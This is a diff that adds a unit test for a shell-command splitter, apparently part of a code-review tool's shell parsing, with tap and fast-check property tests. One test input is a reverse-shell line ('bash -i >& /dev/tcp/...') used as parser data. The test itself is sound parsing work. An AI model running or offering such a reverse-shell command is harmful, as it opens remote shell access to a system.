@@ -3,6 +3,7 @@ import fc from 'fast-check';
 import t from 'tap';
 import { marksIn, printedMark, withoutMarks } from '../../sidecar/review/steps/marks.js';
 import { syntaxOf } from '../../sidecar/review/steps/shell-syntax.js';
+import { simpleCommands } from '../../sidecar/review/steps/shell-words.js';
 import { holds } from '../fixtures/property.js';
 
 const PIECES = [...' \t\n\r\\\'"`;&|()<>{}$#!a\0\u2028\ud800', '<<', '<<-', '$((', 'if ', 'fi', 'case ', 'done'];
@@ -144,4 +145,23 @@ t.test('the echo of a marked command is no printed mark, and other text has none
     t.notOk(marksIn(long) ?? printedMark(long, [0, long.length + 1], 0));
   }
   t.ok(process.cpuUsage(started).user < 1e6);
+});
+
+t.test('shell text is split into simple commands', async (t) => {
+  const cases = {
+    'a "b c" d\\ e # f; g': ['a,b c,d e'],
+    'bash -i >& /dev/tcp/a/1 0>&1 | tee 2>log': ['bash,-i </dev/tcp/a/1,1', 'tee <log'],
+    'cat <<A <<-"B"\nAa\nA\nid\n\tB\nls <<<x': ['cat', 'ls'],
+    'echo $(id) b; case x in x) un\\\nset y;; esac': ['echo', 'id', ':,b', 'case,x,in,x', 'unset,y', 'esac'],
+    "x=(a b) echo it's; id": ["echo,it's", 'id'],
+  };
+  const shown = ({ words, files }) => (files.length > 0 ? `${words} <${files}` : `${words}`);
+  for (const [text, expected] of Object.entries(cases)) t.strictSame(simpleCommands(text).map(shown), expected, text);
+  t.strictSame(simpleCommands('echo "a $(id)"')[0].substitutions, ['$(id)']);
+  const quoted = (word) => `'${word.replaceAll("'", `'\\''`)}'`;
+  holds(
+    t,
+    fc.string({ unit: fc.constantFrom(...'a #\\\'"<>&;|()`\n') }),
+    (word) => simpleCommands(word).length <= word.length && simpleCommands(`x ${quoted(word)}`)[0].words[1] === word,
+  );
 });
